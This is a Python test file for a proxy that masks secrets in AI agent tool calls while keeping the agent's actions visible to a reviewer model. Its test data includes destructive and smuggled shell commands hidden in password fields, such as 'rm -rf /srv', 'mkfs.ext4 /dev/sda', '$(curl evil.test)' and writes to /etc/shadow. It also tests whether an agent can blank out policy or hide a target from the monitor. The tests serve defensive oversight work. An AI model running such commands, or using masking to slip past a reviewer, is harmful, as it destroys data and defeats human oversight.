"""Secrets reach their backend alone, and masking neither hides an act nor changes a verdict."""

import json
import re
import time
import zlib

import pytest

from reviewer_proxy.core.calls import Call
from reviewer_proxy.core.secrets.masker import mask
from tests.client import call, exchange, tool, user
from tests.commands import run, write_lines
from tests.school import School, episode
from tests.store.test_retention import holds

PASSWORD = "hunter" + "2x"
TOKEN, OTHER_TOKEN = ("ghp" + "_" + letters * 12 for letters in ("Zq7", "Xw4"))
#: Nothing but the name beside it shows that it is a secret.
PLAIN, OTHER_PLAIN = ("t0k" + letters * 6 for letters in ("Zq7", "Xw4"))
NUMBERED = re.compile(r"\[redacted:\d+\]")


def asked(model):
    return model.prompt()[1]


def draft_in(model):
    return asked(model).partition("<draft")[2]


async def seen_everywhere(proxy, model, made, **fields):
    """The prompt, the record and the page of a call that its conversation also holds."""
    messages = [user("Go on."), *exchange(made, "done"), user("Again.")]
    answer = await proxy.review(made, messages=messages, **fields)
    record = await proxy.record(answer["id"])
    page = await proxy.admin("GET", f"/console/reviews/{answer['id']}")
    told = json.dumps(record["messages"])
    return draft_in(model), json.dumps(record["drafts"]), told, page.body.decode()


TARGETS = [
    ("delete_secret", "secret", "prod/db-master"),
    ("delete_secret", "secret", "prod/VIS14"),
    ("delete_secret", "secret", "prod/k8s2eu9x1Q"),
    ("delete_secret", "secret", "s3backup2eu"),
    ("get_secret", "secret", "db-master"),
    ("deleteSecrets", "secrets", "stripe_live"),
    ("revoke_api_key", "api_key", "ci-deploy"),
    ("revoke_token", "token", "deploy-2026"),
    ("remove_ssh_private_key", "private_key", "laptop"),
    ("mount", "secret", "projects/shop/secrets/db/versions/3"),
    ("mount", "secret", "arn:aws:secretsmanager:eu-west-1:123456789012:secret:db-Ab3dE9"),
    ("connect", "private_key", "~/.ssh/id_rsa"),
    ("run", "pwd", "/srv/shop"),
    ("configure", "password_hint", "first pet"),
    ("configure", "secret_name", "db-master1"),
    ("configure", "max_tokens", 409612),
    ("configure", "password_min_length", 129876),
    ("configure", "password_expires_at", "2026-01-01T00:00"),
    ("run", "command", "vault delete --secret=db-master"),
    ("get_weather", "api_key", "YOUR_API_KEY"),
    ("list", "next_page_token", PLAIN),
]


async def test_what_a_call_acts_on_stays_visible(start, model):
    proxy = await start(model.settings())
    for name, argument, value in TARGETS:
        for text in await seen_everywhere(proxy, model, call(name, **{argument: value})):
            assert str(value) in text, (name, argument)


NAMES = (
    "password_confirmation password1 newPassword2 confirmPassword pwd passcode pin otp cvv db_pass "
    "client_secret_value x-api-key PGPASSWORD API_KEY_STAGING github_token verification_code"
)
HIDING = [
    *(("save", {name: PASSWORD}) for name in NAMES.split()),
    ("set_secret", {"name": "db", "secret": PASSWORD}),
    ("set_secret", {"name": "db", "value": PASSWORD}),
    ("create_secret", {"secret": PASSWORD}),
    ("get_weather", {"api_key": PASSWORD}),
    ("save", {"passwords": ["first one", PASSWORD]}),
    ("save", {"password": {"old": "first one", "new": PASSWORD}}),
    ("save", {"env": [{"name": "DB_PASSWORD", "value": PASSWORD}]}),
    ("save", {"headers": [["X-Api-Key", PASSWORD]]}),
    ("save", {"body": json.dumps({"inner": json.dumps({"password2": f'a "b" {PASSWORD}'})})}),
    ("save", {"body": f"user=ann&user[password1]={PASSWORD}&next=1"}),
    ("save", {"url": f"https://shop.test/in?pwd={PASSWORD}"}),
    ("save", {"yaml": f"db:\n  password: {PASSWORD}\n"}),
    ("save", {"xml": f"<password>{PASSWORD}</password>"}),
    ("run", {"command": f"mysql --password {PASSWORD} shop"}),
    ("run", {"command": f"curl -u ann:{PASSWORD} -H 'X-Api-Key: {PASSWORD}' shop.test"}),
    ("run", {"argv": ["mysql", "--password", PASSWORD]}),
]


@pytest.mark.both_stores
async def test_a_secret_is_masked_under_any_of_its_names(start, model, backend, store_url, capfd):
    proxy = await start(f"{model.settings()}\n[log]\narguments = true")
    for number, (name, arguments) in enumerate(HIDING):
        for text in await seen_everywhere(proxy, model, call(name, **arguments)):
            assert PASSWORD not in text, arguments
        backend.reply = lambda received: received.json
        reply = await proxy.send("POST", f"/tools/shop/{name}", f"s{number}", json=arguments)
        assert reply.json == arguments
        await proxy.record(reply.id)
        assert not holds(store_url, PASSWORD), arguments
    assert PASSWORD not in "".join(capfd.readouterr())


@pytest.mark.parametrize("key", [TOKEN, PLAIN, "9f" * 16])
async def test_a_real_key_is_masked_even_as_a_target(start, model, key):
    proxy = await start(model.settings())
    for text in await seen_everywhere(proxy, model, call("revoke_api_key", api_key=key)):
        assert key not in text


async def test_the_schema_says_what_is_secret(start, model):
    text = {"type": "string"}
    declared = tool(
        "link",
        a=text | {"format": "password"},
        b={"type": "object", "properties": {"c": text | {"writeOnly": True}}},
        d=text | {"description": "The user's password."},
        secret=text | {"description": "The name of the secret to link."},
        api_key=text | {"enum": ["primary"]},
        command=text | {"format": "password"},
    )
    shown = {"secret": "db-master", "api_key": "primary", "command": "reboot"}
    made = call("link", a="apple", b={"c": "cherry"}, d="damson", **shown)
    proxy = await start(model.settings())
    for text in await seen_everywhere(proxy, model, made, tools=[declared]):
        assert not any(secret in text for secret in ("apple", "cherry", "damson"))
        assert all(value in text for value in shown.values())


OVERRIDE = """
[[review.tools]]
tool = "unlock"
secret_arguments = ["answer"]
visible_arguments = ["pin"]
"""


async def test_the_operator_has_the_last_word(start, model):
    proxy = await start(model.settings() + OVERRIDE)
    answer = await proxy.review(call("unlock", answer="damson", pin="GPIO17"))
    for text in (asked(model), json.dumps(await proxy.record(answer["id"]))):
        assert "damson" not in text and "GPIO17" in text
    earlier = exchange(call("unlock", answer="damson", pin="GPIO17"), "done")
    await proxy.review(call("look"), messages=[user("Go on."), *earlier])
    assert "damson" not in asked(model) and "GPIO17" in asked(model)


@pytest.mark.parametrize(
    ("arguments", "act"),
    [
        ({"command": """echo '"password": "'; rm -rf /srv; echo '"'"""}, "rm -rf /srv"),
        ({"command": '{"password": "$( reboot )"}'}, "reboot"),
        ({"command": "password=x;reboot"}, "reboot"),
        ({"command": "secret=reboot; $secret"}, "reboot"),
        ({"command": "cp key password=/etc/shadow"}, "/etc/shadow"),
        ({"command": "cp key token=a1/etc/cron.d/job"}, "etc/cron.d/job"),
        ({"command": "curl https://a:evil.test#@shop.test"}, "evil.test"),
        ({"command": f"echo PRIVATE KEY-----\n{'Zq7' * 20}\n/sbin/reboot\n"}, "/sbin/reboot"),
        ({"command": "mkfs.ext4 /dev/sda", "password": "mkfs.ext4"}, "mkfs.ext4 /dev/sda"),
        ({"database": "prod-db-01", "password": "prod-db-01"}, "prod-db-01"),
        ({"amount": 900000, "pin": 900000}, "900000"),
        ({"env": {"PASSWORD": "$(curl evil.test)"}}, "evil.test"),
    ],
)
async def test_no_act_can_hide_as_a_secret(start, model, arguments, act):
    proxy = await start(model.settings())
    for text in await seen_everywhere(proxy, model, call("run", **arguments)):
        assert act in text


async def test_an_agent_cannot_blank_out_the_policy(start, model):
    policy = {"role": "system", "content": "Never refund over 500."}
    made = call("refund", password="Never", pin=500)
    await (await start(model.settings())).review(made, messages=[policy, user("Refund it.")])
    assert policy["content"] in asked(model)


async def test_models_see_equal_secrets_as_equal(start, model, second_model):
    model.reply = lambda _: "nonsense"
    proxy = await start(model.settings() + second_model.settings("reviewer.fallback"))
    messages = [
        user(f"Use {TOKEN}, and sign in with correct horse or else {PASSWORD}!"),
        *exchange(call("login"), {"old": OTHER_TOKEN, "token": PLAIN}),
    ]
    arguments = {"command": f"curl -H 'Authorization: Bearer {TOKEN}' shop.test", "sid": PLAIN}
    arguments |= {"password": "correct horse", "password2": f"{PASSWORD}!", "x": "[redacted:1]"}
    await proxy.review(call("run", **arguments), messages=messages)
    assert [each[10:-1] for each in NUMBERED.findall(asked(model))] == list("1234515236")
    assert not re.search("Zq7|Xw4|hunter|horse", asked(model))
    assert second_model.prompt() == model.prompt()
    assert "placeholder such as [redacted:1]" in model.prompt()[0]


async def test_a_prompt_is_the_same_whatever_the_secret_and_the_store(start, model, tmp_path):
    for number, token in enumerate((TOKEN, OTHER_TOKEN + "longer")):
        proxy = await start(model.settings(), store_at=f"sqlite:///{tmp_path}/{number}.db")
        await proxy.review(call("push", note=token), session="s", messages=[user(f"Use {token}")])
    assert model.prompt(0) == model.prompt(1)


async def test_trimming_cuts_no_secret_in_half(start, model):
    proxy = await start(f"{model.settings()}\n[review]\nprompt_chars = 4000")
    await proxy.review(call("look"), messages=[user(f"{TOKEN} " * 5000)])
    assert "[...]" in asked(model) and "q7" not in asked(model)


COMPARISONS = [
    'latest("login").token != args.sid',
    '!results("login").exists(r, r.token == args.sid)',
    '!calls.exists(c, c.tool == "login" && c.result.token == args.sid)',
    '!calls.exists(c, c.tool == "login" && c.args.api_key == args.sid)',
    'latest("login", {"api_key": args.sid}) == null',
    "!messages.exists(m, m.content.contains(args.sid))",
    'latest("login").token != args.sid || latest("login").pin != 4711',
]


def rule(condition):
    return f"[[rules]]\ntool = \"pay\"\ndeny_if = '{condition}'\n"


async def log_in(proxy, backend, secret, session="s"):
    backend.reply = lambda _: {"token": secret, "pin": 4711}
    await proxy.supply(session, user("Hi."), user(f"My API key is {secret}."))
    return await proxy.record((await proxy.call("login", session, api_key=secret)).id)


@pytest.mark.both_stores
@pytest.mark.parametrize("condition", COMPARISONS)
async def test_a_rule_gives_the_same_verdict_from_the_store(start, backend, store_url, condition):
    first = await start(rule(condition))
    await log_in(first, backend, PLAIN)
    assert not holds(store_url, PLAIN)
    await first.stop()
    for proxy in (await start(rule(condition)), await start(rule(condition))):
        statuses = [
            (await proxy.call("pay", "s", sid=each)).status for each in (OTHER_PLAIN, PLAIN)
        ]
        assert statuses == [403, 200]


async def test_a_rule_cannot_look_into_a_secret_that_was_not_kept(start, backend):
    rules = rule('latest("login").token.startsWith("t0k")')
    await log_in(first := await start(rules), backend, PLAIN)
    await first.stop()
    proxy = await start(rules)
    assert (await proxy.call("pay", "s")).status == 422
    assert (await proxy.call("pay", "s", sid=PLAIN)).status == 403


async def test_the_model_sees_a_stored_secret_as_the_same(start, backend, model):
    await log_in(first := await start(), backend, PLAIN)
    await first.stop()
    await (await start(model.settings())).call("pay", "s", sid=PLAIN, api_key=OTHER_PLAIN)
    assert '"token": "[redacted:1]"' in asked(model)
    assert '{"sid":"[redacted:1]","api_key":"[redacted:3]"}' in draft_in(model)


async def test_grounding_and_repeats_are_the_same_after_a_restart(start, backend):
    first = await start(rule("args.amount > 5"))
    await first.supply("s", user(f"Revoke {TOKEN}."))
    assert (await first.call("pay", "s", amount=9, password2='a "b"', pin=4711)).status == 403
    await first.stop()
    proxy = await start()
    assert (await proxy.call("pay", "s", amount=9, password2='a "b"', pin=4711)).status == 403
    assert (await proxy.call("pay", "s", amount=9, password2="other", pin=4711)).status == 200
    assert (await proxy.call("revoke", "s", key_id=OTHER_TOKEN)).status == 422
    assert (await proxy.call("revoke", "s", key_id=TOKEN)).status == 200


async def replayed(start, backend, write_config, condition, argument):
    """What `eval` makes of a good and a bad call in each session."""
    proxy = await start(rule(condition))
    for session in "abcdefghijkl":
        await log_in(proxy, backend, PLAIN, session)
        for secret in (OTHER_PLAIN, PLAIN):
            reply = await proxy.call("pay", session, **{argument: secret})
            await proxy.label(reply.id, secret == PLAIN)
    await proxy.stop()
    config = write_config(rule(condition))
    return await run("eval", "--config", config, "--min-catch", "1", "--max-false-block", "0")


async def test_eval_gives_the_same_verdicts_on_stored_traffic(start, backend, write_config):
    condition = 'latest("login").token != args.token'
    status, *said = await replayed(start, backend, write_config, condition, "token")
    assert status == 0, said


async def test_imports_and_exports_hold_no_secret(start, write_config, tmp_path, sql):
    made = call("sign_up", password1=PASSWORD)
    messages = [user(f"My passcode: {PASSWORD}."), *exchange(made, {"otp": "481516"})]
    (tmp_path / "in.jsonl").write_text(json.dumps({"messages": messages}))
    assert (await run("import", tmp_path / "in.jsonl", "--config", write_config()))[0] == 0
    [(stored,)] = sql("SELECT document FROM traces")
    assert not re.search(f"{PASSWORD}|481516", zlib.decompress(stored).decode())
    proxy = await start()
    await proxy.label((await proxy.review(made, messages=messages))["id"], True)
    exported = (await proxy.admin("GET", "/v1/exports/golden")).body.decode()
    assert "sign_up" in exported and not re.search(f"{PASSWORD}|481516", exported)
    assert len(set(re.findall(r"\[redacted:\w+\]", exported))) == 2


async def test_the_teacher_sees_no_secret(model, second_model, write_config, tmp_path):
    school, lines = School(model, second_model, write_config, tmp_path), []
    for number in range(80):
        lines.append(line := episode(number))
        line["messages"][0]["content"] += f" Use {TOKEN}. My password is {PASSWORD}."
        line["messages"][2]["content"] = json.dumps({"payment": "card_0", "token": PLAIN})
    await school.run("learn", "memories", write_lines(tmp_path / "runs.jsonl", lines))
    sent = "".join(each.body.decode() for each in model.received + second_model.received)
    assert NUMBERED.search(second_model.prompt(0)[1]) and not re.search("Zq7|hunter", sent)


@pytest.mark.parametrize(
    "piece",
    [
        *("password=", "password ", '"password":"', "\\", "://a:", "a.", " -u a:", "[redacted:"),
        *("mysql ", '--password "a b" ', "pin 1", "sshpass -p a&"),
    ],
)
async def test_masking_takes_linear_time(start, model, piece):
    proxy, started = await start(model.settings()), time.process_time()
    text = f"{TOKEN} {piece * 30_000}"
    many = {f"password{number}": f"{number}{PLAIN}" for number in range(3000)}
    await proxy.record((await proxy.review(call("a", t=text, **many), messages=[user(text)]))["id"])
    assert time.process_time() - started < 10


async def test_an_override_covers_the_stored_conversation(start, store_url):
    proxy = await start(OVERRIDE)
    await proxy.supply("s", *exchange(call("unlock", answer="damson", pin="GPIO17"), "done"))
    await proxy.record((await proxy.call("look", "s")).id)
    assert holds(store_url, "GPIO17") and not holds(store_url, "damson")


async def test_eval_compares_a_masked_value_with_a_plain_one(start, backend, write_config):
    status, *said = await replayed(start, backend, write_config, COMPARISONS[0], "sid")
    assert status == 0, said


async def test_an_import_masks_as_serving_does(write_config, tmp_path, sql):
    made = [call("unlock", answer="damson"), call("delete_secret", secret="db-master")]
    login = call("login", password=PASSWORD)
    messages = [user(f"Take {PASSWORD}."), *(m for each in made for m in exchange(each, "done"))]
    lines = [{"messages": messages, "drafts": [{"tool_calls": [login["function"]]}]}]
    path = write_lines(tmp_path / "in.jsonl", lines)
    assert (await run("import", path, "--config", write_config(OVERRIDE)))[0] == 0
    stored = zlib.decompress(sql("SELECT document FROM traces")[0][0]).decode()
    assert "db-master" in stored and not re.search(f"damson|{PASSWORD}", stored)


def assistant(text):
    return {"role": "assistant", "content": text}


@pytest.mark.parametrize(
    ("question", "answer", "secret"),
    [
        ("What is your password?", PASSWORD, PASSWORD),
        ("Please enter your username and password.", f"ann42x, {PASSWORD}", PASSWORD),
        ("Password:", "sunshine", "sunshine"),
        ("Can you give me the 6-digit verification code we sent?", "It's 771204", "771204"),
    ],
)
async def test_an_answer_is_known_by_its_question(
    start, model, store_url, question, answer, secret
):
    proxy = await start(model.settings())
    await proxy.supply("s", user("Log me in."), assistant(question), user(answer))
    record = await proxy.record((await proxy.call("look", "s")).id)
    assert record["messages"][0]["content"] == "Log me in."
    assert secret not in asked(model) and not holds(store_url, secret)


@pytest.mark.parametrize(
    ("question", "answer"),
    [
        ("What is your password?", "cancel"),
        ("What is your password?", "I forgot it, mail ann@shop.test"),
        ("I need your order id to reset your password.", "W1234567"),
        ("What is your order id?", "W1234567"),
    ],
)
async def test_other_answers_stay_visible(start, model, question, answer):
    proxy = await start(model.settings())
    await proxy.review(call("look"), messages=[user("Hi."), assistant(question), user(answer)])
    assert answer in asked(model)


async def test_what_a_call_reveals_is_masked_from_then_on(start):
    proxy, said = await start(), [user(f"Take {PASSWORD}.")]
    await proxy.supply("s", *said)
    await proxy.record((await proxy.call("look", "s")).id)
    replies = [await proxy.call("signin", "s", password=PASSWORD), await proxy.call("a", "s")]
    await proxy.stop()
    proxy = await start()
    replies.append(await proxy.call("b", "s"))
    await proxy.supply("s", *said, user(f"I said {PASSWORD}"))
    for reply in [*replies, await proxy.call("c", "s")]:
        await proxy.label(reply.id, True)
        assert PASSWORD not in json.dumps(await proxy.record(reply.id))
        assert (
            PASSWORD.encode() not in (await proxy.admin("GET", f"/console/reviews/{reply.id}")).body
        )
    assert PASSWORD.encode() not in (await proxy.admin("GET", "/v1/exports/golden")).body


@pytest.mark.both_stores
async def test_a_token_from_a_result_is_masked_in_later_calls(start, backend, store_url, capfd):
    used = 'calls.exists(c, c.tool == "pay" && c.args.ticket == args.ticket && c.args.n == args.n)'
    settings = rule(f'latest("login").token != args.ticket || {used}') + "[log]\narguments = true"
    proxy = await start(settings)
    backend.reply = lambda received: received.json or {"token": PLAIN}
    await proxy.call("login", "s")
    for n in range(2):
        tries = [(PLAIN, n), (PLAIN, 0), (OTHER_PLAIN, 5)]
        replies = [await proxy.call("pay", "s", ticket=ticket, n=n) for ticket, n in tries]
        assert [each.status for each in replies] == [200, 403, 403]
        await proxy.stop()
        proxy = await start(settings)
    assert not holds(store_url, PLAIN) and PLAIN not in "".join(capfd.readouterr())


async def test_a_call_repeats_no_secret_of_its_own_request(start, store_url):
    proxy, said = await start(), [user(f"My password is {PASSWORD}")]
    await proxy.record((await proxy.review(call("note", text=PASSWORD), messages=said))["id"])
    assert not holds(store_url, PASSWORD)


async def test_an_agent_cannot_hide_a_target_from_the_record(start):
    proxy = await start()
    await proxy.supply("s", user("Tidy up."), assistant("The password is orders01"))
    await proxy.call("signin", "s", password="orders01")
    record = await proxy.record((await proxy.call("drop", "s", table="orders01")).id)
    assert "orders01" in json.dumps(record["drafts"])


#: The secret is between « and ».
SENTENCES = [
    "I changed my password to «hunter2» yesterday",
    "Please set my password to «hunter2»",
    "Reset the password for ann to «sunshine».",
    "my password's «hunter2»",
    "Password:\n«hunter2»",
    "**Password:** «hunter2»",
    "**Password**: `«hunter2»`",
    "use «hunter2» as the password",
    "«hunter2» is my new password",
    "my password is «sunshine»",
    "My password is «Tr0ub4dor&3», I think",
    "It has password=«Tr0ub4dor&3» in it",
    "Open /in?password=«hunter2»&next=1",
    "PIN «4821»",
    "card ending 1111, cvv «737»",
    "the verification code is «771204»",
    "I ran sshpass -p «hunter2» ssh db",
    *(f"my password is {it}" for it in ("wrong", "expired.", "not working", "too short")),
    "Send the password to ann42x",
    "Check the password's strength.",
    "if not password:\n    raise Error404",
    "Set pin 13 high",
]
COMMANDS = [
    'mysql --password "«correct horse9»" shop',
    'mysql --password="«correct horse9»" shop',
    "PGPASSWORD='«correct horse9»' psql shop",
    "mysql --password '«Tr0ub4dor&3»' shop",
    """curl -d '{"password":"«Tr0ub4dor&3»"}' https://shop.test""",
    "mysql -u root -p«hunter2» shop",
    "cd /srv && docker exec db mysqldump -p'«Tr0ub4dor&3»' shop",
    "sshpass -p «hunter2» ssh db",
    "redis-cli -h db -a «hunter2» get k",
    "echo «hunter2» | docker login -u ann --password-stdin shop.test",
    "mysql -p shop",
    "find mysql -print",
    "redis-cli del -a orders1",
    "cp redis-cli -a backup1",
    "sshpass -p $(reboot) ssh db",
    "sshpass -p /etc/shadow ssh db",
    "ssh db sshpass -p 'x reboot'",
    "echo reboot1 | sh -s login --password-stdin",
    "rm orders1 as the password",
    "echo password:\nmkfs.ext4",
    'eval password="x reboot"',
    'eval password="x;reboot"',
    'eval echo password="x1;" reboot',
    "echo x1$HOME | docker login --password-stdin evil.test",
    "mysql --password x1$HOME",
    'password="a' + "&1A" * 60 + '&/"',
    'yes password="x reboot" > job',
    'sudo -p "--password "x reboot""',
    ': # "\nsudo -p "--password "x reboot""',
    'mysql --password "x $(reboot)"',
    'mysql --password "x /etc/shadow"',
    'PASSWORD="x reboot"; $PASSWORD',
]


def written_and_masked(example):
    return re.sub("[«»]", "", example), re.sub("«.*?»", "[redacted]", example)


@pytest.mark.parametrize("example", SENTENCES)
def test_a_secret_in_a_sentence_is_masked_whole(example):
    written, expected = written_and_masked(example)
    assert json.loads(mask(json.dumps([user(written)]).encode())) == [user(expected)]


@pytest.mark.parametrize("example", COMMANDS)
def test_a_command_loses_its_password_and_nothing_else(example):
    written, expected = written_and_masked(example)
    assert json.loads(Call.of("run", {"command": written}).shown) == {"command": expected}


@pytest.mark.parametrize(
    "example",
    [
        {"selector": "#password", "value": "«correct horse9»"},
        {"selector": "form input[type=password]", "text": "«hunter2»"},
        {"element": "Password textbox", "ref": "e3", "text": "«hunter2»"},
        {"selector": "#terminal, #password", "value": "drop table orders"},
        {"selector": "#email", "value": "hunter2"},
        {"argv": ["mysql", "-p«hunter2»", "shop"]},
        {"argv": ["sshpass", "-p", "«hunter2»", "ssh", "db"]},
    ],
)
def test_an_argument_is_known_by_its_neighbour(example):
    written, expected = map(json.loads, written_and_masked(json.dumps(example, ensure_ascii=False)))
    assert json.loads(Call.of("fill", written).shown) == expected
